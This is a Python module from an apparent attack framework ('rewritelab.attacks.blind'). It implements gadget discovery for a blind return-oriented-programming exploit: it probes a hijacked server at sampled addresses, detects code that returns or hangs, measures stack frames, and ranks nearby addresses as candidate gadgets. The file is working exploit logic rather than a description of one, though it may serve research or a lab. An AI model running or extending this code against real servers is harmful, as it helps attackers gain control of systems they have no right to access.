"""Searches for gadgets: samples addresses, measures code that returns, and tries what is near."""

from collections.abc import Callable, Iterator
from itertools import count

from rewritelab.attacks.blind.calls import SMALLEST_FRAME, Gadget
from rewritelab.attacks.blind.hijack import Frame, Hijack
from rewritelab.attacks.blind.territory import Territory
from rewritelab.attacks.model import OutOfProbes

_SAME_PROGRAM = 4096
_SAME_FUNCTION = 24


class Search:
    def __init__(self, hijack: Hijack, territory: Territory) -> None:
        self._hijack, self._territory = hijack, territory
        self._speakers = [hijack.stop]
        self._returners: list[int] = []
        self._candidates: dict[int, Frame] = {}
        self._fresh = self._explore()
        self._latest: Gadget | None = None
        self._passed_over = False

    def __str__(self) -> str:
        return str(self._territory) + ", and trampolines were passed over" * self._passed_over

    def find(self, test: Callable[[int, Frame], Gadget | None]) -> Gadget:
        """Starts with what earlier searches turned up, and with frames like the latest gadget's."""
        known = [*reversed(self._candidates.items())]
        known.sort(key=lambda pair: self._latest is None or pair[1] != self._latest.frame)
        candidates = iter(known)
        try:
            while True:
                address, frame = next(candidates, None) or next(self._fresh)
                if gadget := test(address, frame):
                    if self._hijack.in_a_body(address, frame):
                        self._latest = gadget
                        return gadget
                    self._passed_over = True
        except OutOfProbes as failure:
            raise OutOfProbes(f"{failure}; {self}") from None

    def _explore(self) -> Iterator[tuple[int, Frame]]:
        """Addresses around code that returns, each with the frame that it would have."""
        for turn in count(1):
            nearby = self._latest and self._territory.around(self._latest.address, _SAME_PROGRAM)
            self._sample(nearby or self._territory.anywhere(turn))
            while (returner := self._next_returner()) is not None:
                frame = self._hijack.measure(returner)
                if frame is None or frame.size < SMALLEST_FRAME + self._hijack.extra:
                    continue
                for address in self._hijack.near(returner, _SAME_FUNCTION):
                    if self._candidates.get(address) != frame:
                        self._candidates[address] = frame
                        yield address, frame

    def _sample(self, addresses: list[int]) -> None:
        for address, reply in zip(addresses, self._hijack.sample(addresses), strict=True):
            speaks = bool(reply.text) and self._hijack.speaks(address)
            if reply.text or reply.hung:
                self._territory.saw_life(address, speaks=speaks)
            if reply.text:
                (self._speakers if speaks else self._returners).append(address)

    def _next_returner(self) -> int | None:
        """The server's own functions lie near those that speak. Code elsewhere has to wait."""
        for address in self._returners:
            if any(abs(address - speaker) < _SAME_PROGRAM for speaker in self._speakers):
                self._returners.remove(address)
                return address
        return None
